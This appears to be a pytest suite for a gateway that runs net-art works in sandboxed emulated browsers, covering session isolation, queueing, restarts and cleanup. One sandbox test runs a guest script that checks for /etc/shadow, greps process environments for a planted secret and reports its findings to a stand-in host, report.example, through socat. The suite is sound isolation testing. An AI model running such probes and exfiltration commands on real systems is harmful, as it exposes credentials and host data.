import asyncio
import contextlib
import io
import os
import signal
import socket
import struct
import tempfile
from concurrent.futures import ThreadPoolExecutor
from pathlib import Path

import aiohttp
import numpy as np
import pytest
from PIL import Image

from gateway.catalogue.machine_spec import MachineSpec
from gateway.catalogue.machines import MachineState
from gateway.machines.registering import register, set_state
from gateway.replay.proxy import ProxyResponse
from gateway.runtimes import sandbox_layout
from gateway.sessions.performance import perform
from tests.helpers.common import Server, descendants, is_alive, wait_for
from tests.helpers.visits import BLUE, RED, Visit, check_served_in_order, plain
from tests.helpers.works import add_demo_work, add_work, teach


@pytest.fixture(scope="module")
def make_home(copy_home, guests):
    def make(config=None):
        with contextlib.closing(copy_home(config)) as home:
            add_work(home, "red", plain(RED))
            add_work(home, "blue", plain(BLUE))
            return home

    return make


@pytest.fixture(scope="module")
def server(make_home):
    home = make_home("sessions: {total: 2, per_visitor: 1, queue: 2}")
    add_demo_work(home, "lighthouse")
    register(home, MachineSpec(id="dud", name="Dud", runtime="sandbox", command=["false"]))
    teach(home, "dud")
    set_state(home, "dud", MachineState.PUBLISHED)
    home.close()
    with Server(home.path) as server:
        yield server


def guest_processes(server):
    return {pid for pid, line in descendants(server.process.pid).items() if "pywb" not in line}


def guest_folders(server):
    held = (os.path.realpath(link) for link in Path(f"/proc/{server.process.pid}/fd").iterdir())
    return {
        Path(path)
        for path in held
        if Path(path).parent == Path(tempfile.gettempdir()) and "netart-gateway-" in path
    }


def test_two_visitors_see_their_own_works_and_leave_nothing_behind(server):
    with Visit(server, "red.emulated.dillo") as one, Visit(server, "blue.emulated.netsurf") as two:
        one.until_shows(RED)
        two.until_shows(BLUE)
        assert Image.open(io.BytesIO(one.ask("GET", "/screenshot").body)).size == (1024, 768)
        processes, folders = guest_processes(server), guest_folders(server)
        assert processes
        assert len(folders) == 2
    assert one.ask().json["state"] == "ended"
    assert not any(map(is_alive, processes))
    assert not any(folder.exists() for folder in folders)


async def test_only_the_owner_gets_any_answer_and_only_from_our_pages(server):
    with Visit(server, "red.emulated.dillo") as visit:
        visit.until("ready")
        stranger = {"Cookie": "gateway_visitor=" + "a" * 48}
        for method, action in (
            ("GET", ""),
            ("DELETE", ""),
            ("GET", "/screenshot"),
            ("POST", "/restart"),
        ):
            assert server.request(method, visit.path + action, None, stranger).status == 404
        archived = {"Origin": f"http://red.localhost:{server.port}"}
        for headers, status in ((stranger, 404), (archived, 403)):
            with pytest.raises(aiohttp.WSServerHandshakeError) as refusal:
                async with visit.socket("screen", **headers):
                    pass
            assert refusal.value.status == status
        async with visit.socket("screen", Origin=server.url) as link:
            assert (await link.receive_bytes()).startswith(b"RFB 003")


@pytest.mark.parametrize(
    ("body", "headers", "status"),
    [
        ({"variant": "red.emulated.dillo"}, {"Origin": "http://evil.example"}, 403),
        ({"variant": "red.emulated.dillo"}, {"Sec-Fetch-Site": "same-site"}, 403),
        ({"variant": "red.archived.default"}, {}, 400),
        ({"variant": "nothing"}, {}, 404),
        ({"variant": 7}, {}, 400),
        ("{", {}, 400),
    ],
)
def test_bad_launches_are_refused(server, body, headers, status):
    answer = server.request("POST", "/api/sessions", body, headers)
    assert (answer.status, bool(answer.json["error"])) == (status, True)


def test_caps_make_a_queue_that_is_served_in_order(server):
    with contextlib.ExitStack() as stack:
        visits = [stack.enter_context(Visit(server, "red.emulated.dillo")) for _ in range(4)]
        assert [visit.ask().json["place"] for visit in visits] == [None, None, 1, 2]
        order = {"variant": "blue.emulated.dillo"}
        assert "queue is full" in server.request("POST", "/api/sessions", order).json["error"]
        again = server.request("POST", "/api/sessions", order, visits[0].headers)
        assert (again.status, "one visitor" in again.json["error"]) == (429, True)
        visits[0].ask("DELETE")
        visits[2].until("ready")
        assert visits[3].ask().json["place"] == 1


def test_twenty_visitors_at_once_on_a_cap_of_four_are_all_served_in_order(make_home):
    with Server(make_home("sessions: {total: 4}").path) as server:
        with ThreadPoolExecutor(20) as crowd:
            visits = list(crowd.map(lambda _: Visit(server, "red.emulated.dillo"), range(20)))
        places = [visit.ask().json["place"] or 0 for visit in visits]
        assert sorted(places) == [0, 0, 0, 0, *range(1, 17)]
        check_served_in_order(sorted(visits, key=lambda each: places[visits.index(each)]), 4)
        assert not guest_processes(server)


def test_a_failed_launch_says_so_and_frees_its_place(server):
    with Visit(server, "red.emulated.dud") as visit:
        assert visit.until("failed")["message"].startswith("Dud ")
        page = server.get(visit.ask().json["url"], **visit.headers)
        assert "Try it in your browser" in page.text
    wait_for(lambda: not guest_processes(server))


def test_a_restart_gives_a_new_guest_in_the_same_turn(server):
    with Visit(server, "red.emulated.dillo") as visit:
        visit.until_shows(RED)
        first = guest_processes(server)
        assert visit.ask("POST", "/restart").json["state"] == "starting"
        visit.until_shows(RED)
        assert not first & guest_processes(server)


async def test_the_guests_sound_reaches_its_owner(server):
    with Visit(server, "lighthouse.emulated.webkit-2016") as visit:
        visit.until("ready")
        async with asyncio.timeout(90), visit.socket("sound") as link:
            while np.abs(np.frombuffer(await link.receive_bytes(), "<i2")).max() < 200:
                pass


async def test_only_real_input_keeps_a_session_alive(make_home):
    with Server(make_home("sessions: {idle_seconds: 4}").path) as server:
        with Visit(server, "red.emulated.dillo") as visit:
            visit.until("ready")
            async with visit.socket("screen") as link:
                for message in (b"RFB 003.008\n", b"\x01", b"\x01"):
                    await link.receive_bytes()
                    await link.send_bytes(message)
                for _ in range(25):
                    await link.send_bytes(struct.pack(">BBHH", 5, 0, 9, 9))
                    await asyncio.sleep(0.2)
                assert visit.ask().json["state"] == "ready"
                async with asyncio.timeout(60):
                    while visit.ask().json["state"] == "ready":
                        with contextlib.suppress(ConnectionError):
                            await link.send_bytes(struct.pack(">BBHHHH", 3, 1, 0, 0, 1, 1))
                        await asyncio.sleep(0.2)
            assert "nobody was using it" in visit.ask().json["message"]
        wait_for(lambda: not guest_processes(server))


def test_a_killed_gateway_takes_its_guests_and_the_next_start_clears_up(make_home):
    home = make_home()
    with Server(home.path) as server:
        Visit(server, "red.emulated.dillo").until("ready")
        children, folders = descendants(server.process.pid), guest_folders(server)
        server.process.send_signal(signal.SIGKILL)
        wait_for(lambda: not any(map(is_alive, children)))
    assert folders
    with Server(home.path):
        assert not any(folder.exists() for folder in folders)
    assert not list(home.scratch.iterdir())


async def test_a_guest_sees_nothing_of_the_host(guests, home, tmp_path, monkeypatch):
    monkeypatch.setenv("GATEWAY_TEST_SECRET", "hunter2")
    secret = Path(tempfile.mkstemp()[1])
    await asyncio.to_thread(secret.chmod, 0o644)
    reports = asyncio.Queue()

    async def respond(request):
        reports.put_nowait(request.url.rpartition("/")[2])
        return ProxyResponse()

    with contextlib.ExitStack() as stack:
        stack.callback(secret.unlink)
        port = stack.enter_context(socket.create_server(("127.0.0.1", 0))).getsockname()[1]
        checks = {
            "control": "test -e /usr/bin/env",
            "file": f"test -e {secret}",
            "home": f"test -e {home.path}",
            "shadow": "test -e /etc/shadow",
            "listener": f"socat -u /dev/null TCP:127.0.0.1:{port}",
            "environment": "cat /proc/*/environ | grep -q hunter2",
            "root": "test $(id -u) = 0",
            "writes": "touch /usr/bin/x || touch /x",
        }
        script = "".join(f"({test}) && found=$found,{name}; " for name, test in checks.items())
        script += "echo GET http://report.example/$found | socat - TCP:{proxy}; sleep 60"
        spec = MachineSpec(id="nosy", name="Nosy", runtime="sandbox", command=["sh", "-c", script])
        async with perform(spec, "http://report.example/", respond):
            assert await asyncio.wait_for(reports.get(), 60) == ",control"


async def test_a_guest_that_bubblewrap_fails_to_end_still_ends_with_the_gateways_pipe(
    guests, monkeypatch
):
    usual = sandbox_layout.isolation_arguments()
    monkeypatch.setattr(
        sandbox_layout,
        "isolation_arguments",
        lambda _: [each for each in usual if each != "--die-with-parent"],
    )

    async def respond(request):
        return ProxyResponse()

    spec = MachineSpec(id="idle", name="Idle", runtime="sandbox", command=["sleep", "600"])
    before = descendants(os.getpid())
    async with perform(spec, "http://work.example/", respond) as show:
        started = descendants(os.getpid()).keys() - before.keys()
        show.guest._process.kill()
        await asyncio.to_thread(wait_for, lambda: not show.guest.running)
        assert any(map(is_alive, started))
    await asyncio.to_thread(wait_for, lambda: not any(map(is_alive, started)))
